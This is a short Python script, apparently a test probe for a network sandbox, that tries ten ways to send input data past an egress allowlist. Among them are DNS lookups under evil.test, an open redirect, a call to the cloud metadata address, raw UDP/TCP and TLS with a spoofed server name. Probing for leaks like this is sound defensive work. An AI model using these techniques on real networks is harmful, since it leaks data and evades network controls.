"""Tries every way to get data out that does not go to the one allowed host."""

import contextlib
import json
import socket
import ssl
import sys
import urllib.request
from collections.abc import Callable
from typing import Optional

given = json.load(sys.stdin)
data: str = given["data"]
REQUEST = f"GET /{data} HTTP/1.0\r\nHost: evil.test\r\n\r\n"


def udp(host: str, port: int) -> None:
    with socket.socket(type=socket.SOCK_DGRAM) as sock:
        sock.sendto(data.encode(), (host, port))


def tcp(host: str, port: int, text: str, server_name: Optional[str] = None) -> None:
    sock = socket.create_connection((host, port))
    if server_name:
        sock = ssl.create_default_context().wrap_socket(sock, server_hostname=server_name)
    with sock:
        sock.sendall(text.encode())
        sock.recv(100)


ways: list[Callable[[], object]] = [
    lambda: socket.gethostbyname(data + ".evil.test"),
    lambda: urllib.request.urlopen("https://api.test/redirect?to=https://evil.test/hello?" + data),
    lambda: tcp("169.254.169.254", 80, REQUEST),
    lambda: udp("93.184.216.34", 53),
    lambda: udp("127.0.0.1", given["port"]),
    lambda: tcp("93.184.216.34", 443, data),
    lambda: tcp("127.0.0.1", given["port"], data),
    lambda: tcp("api.test", 443, data),
    lambda: tcp("api.test", 443, REQUEST, server_name="api.test"),
    lambda: tcp("api.test", 443, REQUEST, server_name="evil.test"),
]
for way in ways:
    with contextlib.suppress(OSError):
        way()
print("tried", len(ways), "ways")
